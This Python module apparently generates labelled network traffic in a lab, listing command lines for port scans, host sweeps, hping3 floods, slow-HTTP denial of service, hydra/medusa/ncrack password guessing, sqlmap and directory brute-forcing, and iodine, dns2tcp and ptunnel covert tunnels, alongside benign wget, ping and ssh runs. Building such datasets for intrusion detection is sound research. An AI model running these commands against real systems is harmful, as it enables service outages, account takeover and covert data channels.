"""Command lines of Debian's scanners, password guessers, load testers and tunnels, and of benign programs.

Each runs on a test host of its own, against the laboratory's servers, until it is done or its time is up.
"""

from typing import NamedTuple

from pcaps.record.lab import EXTERNAL_SERVER, HOME, INTERNAL_SERVER, USER

PACKAGES = {
    name: name
    for name in "arp-scan dirb ffuf fping gobuster hping3 hydra iodine masscan medusa ncrack nmap ptunnel-ng".split()  # noqa: SIM905
} | {
    "ab": "apache2-utils",
    "dns2tcpc": "dns2tcp",
    "nft": "nftables",
    "ping": "iputils-ping",
    "slowhttptest": "slowhttptest",
    "sqlmap": "sqlmap",
    "wget": "wget",
}
OPEN, FIREWALLED = INTERNAL_SERVER, EXTERNAL_SERVER  # one refuses its closed ports, the other drops them
SUBNET = "10.78.0"  # behind the servers' router; a few of its hosts answer
WORDS, PATHS = HOME / "words", HOME / "paths"
_SSH = f"ssh -F /dev/null -i {HOME}/key -oStrictHostKeyChecking=no -oUserKnownHostsFile=/dev/null"
_TYPING = "'for n in $(seq 12); do ls -l /usr | head -$n; sleep 1; done'"
_FILE = f"head -c 60000 /dev/urandom | {_SSH}"


class Tool(NamedTuple):
    label: str
    name: str
    command: str  # for sh. {lan} is the first three numbers of the host's address, and {router} its router
    victim: str = OPEN  # empty: many
    server: str = ""  # a command that runs concurrently on the router


def _define_nmap(options: str, victim: str = OPEN) -> Tool:
    return Tool("port_scan", "nmap", f"nmap -n -Pn {options} {victim}", victim)


def _define_brute_force(name: str, command: str) -> Tool:
    return Tool("brute_force", name, command.replace("WORDS", str(WORDS)).replace("USER", USER))


def _define_flood(label: str, options: str, victim: str = OPEN) -> Tool:
    return Tool(label, "hping3", f"hping3 -q -n {options} {victim}", victim)


def _define_slow_dos(options: str) -> Tool:
    return Tool("slow_dos", "slowhttptest", f"slowhttptest -l 40 {options}")


def _define_iodine(index: int, options: str, workload: str) -> Tool:
    inner = f"10.79.{index}.1"
    client = f"iodine -r -P lab {options} {{router}} t.lab.example && {workload.replace('INNER', inner)}"
    return Tool("dns_tunnel", "iodine", client, "{router}", f"iodined -f -P lab -l {{router}} {inner} t.lab.example")


def _define_dns2tcp(options: str, workload: str) -> Tool:
    settings = f"listen = {{router}}\\nport = 53\\ndomain = d.lab.example\\nresources = ssh:{OPEN}:22\\n"
    server = f"printf '{settings}' > {HOME}/{{router}}; dns2tcpd -F -f {HOME}/{{router}}"
    client = f"dns2tcpc {options} -z d.lab.example -r ssh -l 2222 {{router}} & sleep 1; {workload}"
    return Tool("dns_tunnel", "dns2tcp", client, "{router}", server)


def _define_ptunnel(magic: int, workload: str) -> Tool:
    client = f"ptunnel-ng -m {magic} -p{{router}} -l2222 -r{OPEN} -R22 & sleep 1; {workload}"
    return Tool("icmp_tunnel", "ptunnel", client, "{router}", f"ptunnel-ng -m {magic} -r{OPEN} -R22")


_LOCAL = f"-p 2222 {USER}@127.0.0.1"
_SITE, _SECURE = f"http://{OPEN}", f"https://{OPEN}"

TOOLS = (
    *map(
        _define_nmap, ("-sS", "-sT -F", "-sS -F -sV", "-sX -F", "-sA --top-ports 300", "-sS --top-ports 20", "-sU -F")
    ),
    *(
        _define_nmap(options, FIREWALLED)
        for options in ("-sS -F", "-sT --top-ports 50", "-sS -T2 -F", "-sU --top-ports 40")
    ),
    Tool("port_scan", "masscan", f"masscan -p1-2000 --rate 300 --wait 1 {OPEN}"),
    Tool("port_scan", "hping3", f"hping3 -n -S --scan 1-400 -i u5000 {OPEN}"),
    *(
        Tool("host_sweep", command.split()[0], command, "")
        for command in (
            f"nmap -n -sn {SUBNET}.0/24",
            f"nmap -n -sn -PE {SUBNET}.0/27",
            "nmap -n -sn {lan}.0/24",
            f"nmap -n -Pn -sT -p445 {SUBNET}.0/25",
            f"nmap -n -Pn -sU -p161 {SUBNET}.0/26",
            f"masscan -p22,80 --rate 100 --wait 1 {SUBNET}.0/23",
            f"fping -q -g {SUBNET}.0/24",
            f"fping -q -r0 -g {SUBNET}.0/28",
            "arp-scan -q -x -I wire {lan}.0/24",
        )
    ),
    _define_flood("syn_flood", "-S -p 80 -i u200 -c 5000"),
    _define_flood("syn_flood", "-S -p 8081 -d 120 -w 64 -i u2000 -c 4000", FIREWALLED),
    _define_flood("syn_flood", "-A -p 443 -i u500 -c 4000"),
    _define_flood("udp_flood", "--udp -p 80 -i u200 -c 5000"),
    _define_flood("udp_flood", "--udp -k -p 5060 -d 900 -i u300 -c 8000", FIREWALLED),
    _define_flood("icmp_flood", "--icmp -i u200 -c 8000"),
    Tool("icmp_flood", "ping", f"ping -q -f -s 1000 -c 6000 {OPEN}"),
    Tool("http_flood", "ab", f"ab -q -n 3000 -c 100 {_SITE}/"),
    Tool("http_flood", "ab", f"ab -q -k -n 8000 -c 150 {_SITE}/3.bin"),
    Tool("http_flood", "ab", f"ab -q -n 800 -c 40 {_SECURE}/"),
    _define_slow_dos(f"-H -c 300 -r 100 -i 10 -x 24 -u {_SITE}/"),
    _define_slow_dos(f"-H -c 30 -r 10 -i 5 -u {_SITE}/"),
    _define_slow_dos(f"-H -c 150 -r 50 -i 8 -u {_SECURE}/"),
    _define_slow_dos(f"-B -c 200 -r 50 -i 10 -s 8192 -t PUT -u {_SITE}/upload/slow"),
    _define_slow_dos(f"-X -c 100 -r 50 -w 10 -y 20 -n 5 -z 32 -u {_SITE}/35.bin"),
    _define_brute_force("hydra", f"hydra -I -l USER -P WORDS ssh://{OPEN}"),
    _define_brute_force("hydra", f"hydra -I -t 4 -l USER -P WORDS ssh://{OPEN}"),
    _define_brute_force("hydra", f"hydra -I -l USER -P WORDS ftp://{OPEN}"),
    _define_brute_force("hydra", f"hydra -I -t 2 -L WORDS -p summer ftp://{OPEN}"),
    _define_brute_force("hydra", f"hydra -I -l USER -P WORDS http-get://{OPEN}/private/"),
    _define_brute_force(
        "hydra", f"hydra -I -t 4 -l USER -P WORDS {OPEN} http-post-form '/login:user=^USER^&pass=^PASS^:Invalid'"
    ),
    _define_brute_force("medusa", f"medusa -h {OPEN} -u USER -P WORDS -M ssh"),
    _define_brute_force("medusa", f"medusa -h {OPEN} -t 3 -u USER -P WORDS -M ftp"),
    _define_brute_force("medusa", f"medusa -h {OPEN} -u USER -P WORDS -M http -m DIR:/private/"),
    _define_brute_force("ncrack", f"ncrack --user USER -P WORDS ssh://{OPEN}"),
    _define_brute_force("ncrack", f"ncrack --user USER -P WORDS ftp://{OPEN}"),
    _define_brute_force("nmap", f"nmap -n -Pn -p22 --script ssh-brute {OPEN}"),
    Tool("web_attack", "dirb", f"dirb {_SITE}/ {PATHS} -S"),
    Tool("web_attack", "gobuster", f"gobuster dir -q -u {_SITE}/ -w {PATHS}"),
    Tool("web_attack", "ffuf", f"ffuf -s -u {_SITE}/FUZZ.php -w {PATHS}"),
    Tool("web_attack", "nmap", f"nmap -n -Pn -p80 --script http-enum {OPEN}"),
    Tool("web_attack", "sqlmap", f"sqlmap --batch --output-dir={HOME}/get -u '{_SITE}/index.html?id=1'"),
    Tool("web_attack", "sqlmap", f"sqlmap --batch --output-dir={HOME}/post --data 'user=a&pass=b' -u {_SITE}/login"),
    _define_iodine(1, "", f"{_SSH} {USER}@INNER {_TYPING}"),
    _define_iodine(2, "-T TXT", f"{_FILE} {USER}@INNER cksum"),
    _define_iodine(3, "-T CNAME -M 100", "ping -c 15 INNER"),
    _define_iodine(4, "-T A", "sleep 30"),
    _define_dns2tcp("", f"{_SSH} {_LOCAL} {_TYPING}"),
    _define_dns2tcp("-T KEY", f"{_FILE} {_LOCAL} cksum"),
    _define_ptunnel(1001, f"{_SSH} {_LOCAL} {_TYPING}"),
    _define_ptunnel(1002, f"{_FILE} {_LOCAL} cksum"),
    *(
        Tool("benign", command.split()[0], command)
        for command in (
            f"wget -q -O /dev/null {_SITE}/index.html " + " ".join(f"{_SITE}/{page}.bin" for page in range(30)),
            f"wget -q -O /dev/null --no-check-certificate {_SECURE}/39.bin {_SECURE}/missing",
            f"ping -c 25 {OPEN}",
            f"ping -c 20 -i 0.2 -s 1400 {FIREWALLED}",
            f"fping -q -c 6 -p 5000 {OPEN} {FIREWALLED} {SUBNET}.3 {SUBNET}.9 {SUBNET}.77",
            f"{_SSH} {USER}@{OPEN} {_TYPING}",
            f"{_SSH} {USER}@{FIREWALLED} cat 38.bin 39.bin",
        )
    ),
)
